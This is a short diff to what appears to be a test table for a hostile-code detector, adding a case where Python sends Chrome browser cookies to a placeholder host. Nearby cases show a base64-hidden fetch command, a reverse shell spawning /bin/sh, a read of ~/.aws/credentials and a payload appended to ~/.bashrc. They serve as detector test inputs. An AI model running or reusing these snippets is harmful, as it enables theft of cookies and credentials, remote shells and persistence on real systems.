@@ -160,6 +160,7 @@ CASES = {
         (f"exec(base64.b64decode('{b64(f'import os; os.system({FETCH!r})')}'))", HIDDEN),
         ("exec(base64.b64decode(blob))", {"encoded_command"}),
         ("s = socket.create_connection(('203.0.113.9', 1))\nos.dup2(s.fileno(), 0)\npty.spawn('/bin/sh')", SHELL),
+        (f"requests.get('{OUT}', cookies=browser_cookie3.chrome())", READS),
         ("print(open(os.path.expanduser('~/.aws/credentials')).read())", READS),
         (f"with open(Path.home() / '.bashrc', 'a') as f:\n    f.write('{FETCH}')", {"tampering"} | RUNS),
         (
